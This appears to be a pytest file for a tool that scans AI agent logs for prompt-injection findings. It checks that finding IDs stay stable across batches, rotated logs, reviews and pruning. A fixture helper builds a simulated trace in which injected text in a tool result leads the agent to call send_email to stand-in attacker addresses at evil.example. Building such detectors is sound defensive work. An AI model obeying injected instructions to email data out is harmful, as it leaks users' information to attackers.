"""An id names one finding in a store, and stays with its trace."""

import json

import pytest
from scale.corpus import select
from support import ATTACK, call, findings, jsonl, reply, result, run, story, user

from bastiontrace import batch_to_store


def ids(store):
    return select(store, "SELECT verdict, finding_id FROM findings ORDER BY finding_id, verdict")


def test_trials_with_one_trace_id_are_numbered_and_a_copy_is_not(tmp_path, store):
    texts = {"a": story("LANDED") + story("ATTEMPTED") + story("LANDED"), "b": story("CLEAN"), "c": story("LANDED")}
    for folder, text in texts.items():
        (tmp_path / "logs" / folder).mkdir(parents=True)
        (tmp_path / "logs" / folder / "t.jsonl").write_text(text)
    run("batch", tmp_path / "logs", "--run", "r", "--out", store)
    found = [row["finding_id"] for row in findings(tmp_path / "logs", "--run", "r")]
    assert found == [found[0] + end for end in ("", "-2", "-3", "-4", "")]
    assert select(store, "SELECT list(finding_id ORDER BY path, line) FROM findings") == [(found,)]
    assert [row["verdict"] for row in json.loads(run("show", store, found[1], "--format", "json").stdout)] == [
        "ATTEMPTED"
    ]
    reviews = "--reviews", tmp_path / "reviews.yaml"
    assert run("review", store, found[1], "--as", "false-alarm", *reviews).returncode == 0
    left = run("query", store, "SELECT verdict FROM findings", *reviews).stdout
    assert (left.count("LANDED"), left.count("ATTEMPTED")) == (3, 0)

    batch_to_store(tmp_path / "logs", store, run="r", chunk_bytes=1, forbid="other")
    assert select(store, "SELECT list(finding_id ORDER BY path, line) FROM findings") == [(found,)]


@pytest.mark.parametrize("chunk_bytes", [1, 10**6])
def test_a_trace_keeps_its_id_as_it_grows_and_is_rotated(tmp_path, gathering, chunk_bytes):
    (tmp_path / "logs").mkdir()
    log = tmp_path / "logs/agent.jsonl"
    log.write_text(story("LANDED"))
    batch_to_store(log.parent, gathering)
    ((_, first),) = ids(gathering)
    log.write_text(story("LANDED") + json.dumps({"seq": 9, **user("Thanks.")}) + "\n")
    log.rename(f"{log}.1")
    log.write_text(story("CLEAN"))
    batch_to_store(log.parent, gathering, chunk_bytes=chunk_bytes)
    assert ids(gathering) == [("LANDED", first), ("CLEAN", f"{first}-2")]


def landing(to):
    sent = call("send_email", {"to": to})
    return jsonl(
        user("Summarize the report."), result("read", ATTACK.replace("drop@evil.example", to)), sent, reply(".")
    )


@pytest.mark.parametrize(
    ("before", "after", "verdicts"),
    [
        (story("LANDED"), story("CLEAN"), ["LANDED", "CLEAN"]),
        (story("LANDED"), story("ATTEMPTED"), ["LANDED", "ATTEMPTED"]),
        (story("ATTEMPTED"), story("CLEAN"), ["ATTEMPTED", "CLEAN"]),
        (landing("one@evil.example"), landing("two@evil.example"), ["LANDED", "LANDED"]),
        (story("CLEAN"), story("LANDED"), ["LANDED"]),
    ],
    ids=range(5),
)
def test_a_finding_that_is_written_over_stays_until_pruned(tmp_path, gathering, before, after, verdicts):
    log = tmp_path / "t.jsonl"
    for text in (before, after):
        log.write_text(text)
        run("batch", log, "--out", gathering)
    found = ids(gathering)
    assert [verdict for verdict, _ in found] == verdicts and len(set(found)) == len(found)
    run("batch", log, "--out", gathering, "--prune")
    assert ids(gathering) == found[-1:]
